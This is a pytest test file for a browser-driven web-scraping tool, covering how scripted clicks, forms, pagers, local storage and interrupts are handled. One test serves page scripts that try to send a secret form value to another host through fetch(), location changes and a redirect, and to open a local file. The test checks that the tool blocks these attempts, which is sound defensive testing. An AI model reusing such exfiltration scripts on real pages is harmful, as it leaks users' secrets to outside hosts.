"""What the conformance cases leave out of clicking."""

import signal
import subprocess
from pathlib import Path

import pytest

from tests.support import BIN, FAST, Reply, environment, wait_until

pytestmark = pytest.mark.usefixtures("chromium")

ITEM = '<SERVICE NAME="Item"><VAR NAME="Title" PATH="//h1"/><EMIT/></SERVICE>'
LOAD_MORE = """<ul id="list"><li onclick="location = '/item/1'">Same</li></ul>
    <a id="more"><img alt="" src="/more.png"></a>
    <script>
    let shown = 1;
    more.onclick = async () => {
      list.insertAdjacentHTML("beforeend", await (await fetch("/batch?n=" + ++shown)).text());
      more.hidden = shown === 3;
    };
    </script>"""


def batch(request):
    number = request.target[-1]
    name = "Same" if number == "2" else "Last"
    return f"""<li onclick="location = '/item/{number}'">{name}</li>"""


def test_load_more_outputs_and_clicks_each_row_once_as_it_goes(project, serve):
    site = serve({"/": LOAD_MORE, "/batch": batch, "*": lambda sent: f"<h1>{sent.target}</h1>"})
    steps = """<FOREACH PATH="//li"><VAR NAME="Row" PATH="."/><EMIT/>
        <INVOKE SERVICE="Item" PATH="."/></FOREACH><INVOKE SERVICE="Start" PATH="//a"/>"""
    project.script(site.url, steps, ITEM)
    project.run()
    assert project.records() == [
        {"Row": "Last", "Title": "/item/3"},
        {"Row": "Last"},
        {"Row": "Same", "Title": "/item/1"},
        {"Row": "Same", "Title": "/item/2"},
        {"Row": "Same"},
        {"Row": "Same"},
    ]
    assert site.targets.count("/") == 1


def test_a_click_on_the_result_of_a_post_sends_no_second_post(project, serve):
    hits = """<script>document.write("<p>An advert moves the rows down</p>")</script>
        <p onclick="if (confirm('Sure?')) setTimeout(() => location = '/a', 400)">a</p>
        <p onclick="window.open().document.write('<h1>written</h1>')">b</p>"""
    form = '<form method="post" action="/hits"><button>Go</button></form>'
    site = serve({"/": form, "/hits": hits, "/a": "<h1>a</h1>"})
    rows = """<SERVICE NAME="Hits">
        <FOREACH PATH="//p"><INVOKE SERVICE="Item" PATH="."/></FOREACH></SERVICE>"""
    project.script(site.url, '<INVOKE SERVICE="Hits" PATH="//button"/>', rows + ITEM)
    project.run()
    assert project.records() == [{"Title": "a"}, {"Title": "written"}]
    assert [each.method for each in site.log if each.target == "/hits"] == ["POST"]


def test_a_scripted_form_is_filled_and_sent_in_its_pages_charset(project, serve):
    form = """<form action="/find" onsubmit="this.sig.value = this.town.value">
        <input name=q><input type=hidden name=sig><input type=checkbox name=new>
        <select name=town><option value=1>甲<option value=2>乙</select></form>"""
    big5 = Reply(form.encode("big5"), headers={"Content-Type": "text/html; charset=big5"})
    site = serve({"/": big5, "/find": "<h1>Found</h1>"})
    steps = """<FORMPARAM NAME="q" VALUE="許"/><FORMPARAM NAME="town" VALUE="乙"/>
        <FORMPARAM NAME="new" VALUE="on"/><INVOKE SERVICE="Item" PATH="//form"/>"""
    project.script(site.url, steps, ITEM)
    project.run()
    assert site.targets[-1] == "/find?q=%B3%5C&sig=2&new=on&town=2"


def test_a_browser_cannot_be_led_to_a_file_or_carry_a_secret_away(project, serve):
    (project.folder / "local.html").write_text("<h1>Local</h1>")
    other = serve({"*": "<h1>Other</h1>"})
    elsewhere = other.url.replace("127.0.0.1", "localhost")
    page = f"""<h1>Home</h1><input name="key" id="key">
        <p onclick="location = '{project.folder.as_uri()}/local.html'">a</p>
        <p onclick="location = '{elsewhere}/?k=' + key.value">b</p>
        <p onclick="fetch('{elsewhere}/?k=' + key.value); fetch('/hop', {{method: 'POST',
            body: key.value}})">c</p>"""
    site = serve({"/": page, "/hop": Reply("", 307, {"Location": elsewhere})})
    steps = """<FOREACH PATH="//p"><FORMPARAM NAME="key" VALUE="$key"/>
        <INVOKE SERVICE="Item" PATH="."/></FOREACH>"""
    project.script(site.url, steps, f'<PARAM NAME="key" SECRET="true"/>{ITEM}')
    said = project.run("-a", "key=hush-hush", status=1)
    assert "may not be sent to localhost" in said
    assert "/hop" in site.targets
    assert other.log == []
    assert project.records() == [{"Title": "Home"}, {"Title": "Home"}]


def test_rendered_pages_share_local_storage_and_replay_offline(project, serve):
    home = "<script>localStorage.token = 'T'; location.replace('/list')</script>"
    item = """<h1></h1><script>fetch("/name?t=" + localStorage.token).then((r) => r.text())
        .then((text) => document.querySelector("h1").textContent = text)</script>"""
    site = serve({"/": home, "/list": "<a href=/item>x</a>", "/item": item, "/name?t=T": "Awl"})
    steps = '<INVOKE SERVICE="Item" PATH="//a/@href"/>'
    project.script(site.url, steps, ITEM, root='BROWSER="always"')
    assert project.desdl("test", "--record", *FAST).returncode == 0
    assert '"Awl"' in (project.site / "expected.jsonl").read_text()
    site.log.clear()
    assert project.desdl("test").returncode == 0
    assert site.log == []


def test_open_pages_are_bounded_and_a_wait_that_never_matches_fails(project, serve):
    links = "".join(f"<a href=/{number}>x</a>" for number in range(4))
    site = serve({"/": links, "/0": "<p>Never", "*": "<h1>Awl</h1>"})
    steps = '<FOREACH PATH="//a"><INVOKE SERVICE="Item" PATH="."/></FOREACH>'
    project.script(site.url, steps, ITEM.replace('"Item"', '"Item" WAIT="//h1"'))
    settings = ["DESDL_BROWSER_PAGES=2", "DESDL_BROWSER_TIMEOUT=3", "LOG_LEVEL=INFO"]
    said = project.run(*(f"-s{each}" for each in settings), status=1)
    assert "WAIT //h1 did not match within 3 s" in said
    assert "'playwright/page_count/max_concurrent': 2" in said
    assert project.records() == [{"Title": "Awl"}] * 3


def test_a_click_is_followed_however_it_gets_under_way(project, serve):
    home = """<p onclick="sessionStorage.token = 'T'; location = '/list'">x</p>"""
    page = """<input name=q id=q onchange="fetch('/tick').then(() => window.seen = q.value)">
        <b onclick="location = '/filled/' + window.seen + sessionStorage.token">x</b>
        <b onclick="let n = 5; setInterval(() => --n || (location = '/counted'), 200)">x</b>
        <b onclick="location = '/own'; window.open('/advert')">x</b>
        <b onclick="const w = window.open(); setTimeout(() => w.location = '/late', 300)">x</b>
        <a href=/saved download onclick="void 0"><b>x</b></a>
        <form method=post action=/sent enctype=multipart/form-data onsubmit="this.sig.value = 7">
          <input name=sig required><button><b>x</b></button></form>"""
    site = serve({"/": home, "/list": page, "*": lambda sent: f"<h1>{sent.target}</h1>"})
    rows = """<SERVICE NAME="List"><FORMPARAM PATH="//input" VALUE="v"/>
        <FOREACH PATH="//b"><INVOKE SERVICE="Item" PATH="."/></FOREACH></SERVICE>"""
    project.script(site.url, '<INVOKE SERVICE="List" PATH="//p"/>', rows + ITEM)
    project.run()
    reached = [each["Title"] for each in project.records()]
    assert reached == ["/counted", "/filled/vT", "/late", "/own", "/saved", "/sent"]
    [post] = [each for each in site.log if each.method == "POST"]
    assert b'name="sig"\r\n\r\n7\r\n' in post.body


def test_a_scripted_pager_with_numbers_gives_each_page_once(project, serve):
    def numbered(request):
        others = (number for number in "123" if number != request.target[-1])
        pager = "".join(f"""<b onclick="location = '/{each}'">{each}</b>""" for each in others)
        return f"<h1>{request.target}</h1>{pager}<input type=hidden value={request.time}>"

    steps = """<VAR NAME="Title" PATH="//h1"/><EMIT/>
        <FOREACH PATH="//b"><INVOKE SERVICE="Start" PATH="."/></FOREACH>"""
    project.script(serve({"*": numbered}).url + "/1", steps)
    project.run()
    assert project.records() == [{"Title": "/1"}, {"Title": "/2"}, {"Title": "/3"}]


def test_without_a_browser_the_run_says_how_to_get_one(project, serve):
    project.script(serve({"/": "x"}).url, "<EMIT/>", root='BROWSER="always"')
    said = project.run("-s", "DESDL_CHROMIUM=/no/such/chromium", status=1)
    assert "playwright install chromium" in said


def test_ctrl_c_closes_the_browser_and_leaves_the_click_to_resume(project, serve):
    page = """<p onclick="fetch('/tick'); this.textContent += String.fromCharCode(
        97 + this.textContent.length % 26)">x</p>"""
    site = serve({"/": page, "/tick": ""})
    project.script(site.url, '<INVOKE SERVICE="Start" PATH="//p"/><EMIT/>')
    with subprocess.Popen(
        [BIN / "desdl", "run", "shop", *FAST],
        cwd=project.folder,
        env=environment(TEST_MARK=str(project.folder)),
        stderr=subprocess.PIPE,
        text=True,
    ) as run:
        wait_until(lambda: site.targets.count("/tick") >= 2)
        assert processes_marked(project.folder) > 1
        run.send_signal(signal.SIGINT)
        said = run.communicate(timeout=60)[1]
    assert (run.returncode, "failed" in said, "--resume" in said) == (1, False, True)
    wait_until(lambda: processes_marked(project.folder) == 0)


def processes_marked(folder):
    found = subprocess.run(
        ["grep", "-ls", f"TEST_MARK={folder}", *Path("/proc").glob("[0-9]*/environ")],
        capture_output=True,
    )
    return len(found.stdout.split())
